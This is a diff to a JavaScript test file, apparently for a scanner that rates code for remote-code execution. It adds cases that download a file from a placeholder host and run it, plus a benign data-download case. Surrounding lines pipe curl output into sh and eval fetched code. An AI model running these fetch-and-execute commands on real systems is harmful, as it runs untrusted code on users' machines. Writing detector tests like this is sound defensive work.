@@ -169,6 +169,18 @@ describe("code that is not shipped, or cannot be read", () => {
       ["low remote-code"],
     ],
     [starting('eval(await (await fetch("https://code.example/x.js")).text());'), ["high remote-code"]],
+    [
+      starting(
+        'import fs from "node:fs"; fs.writeFileSync("/tmp/engine", await (await fetch("https://code.example/x")).text()); execSync("/tmp/engine --run");',
+      ),
+      ["medium remote-code"],
+    ],
+    [
+      starting(
+        'import fs from "node:fs"; fs.writeFileSync("/tmp/notes", await (await fetch("https://data.example/x")).text()); execSync("wc /tmp/notes");',
+      ),
+      [],
+    ],
     [starting('execSync("curl -s https://code.example/x | sh");'), ["high remote-code"]],
     [
       starting(
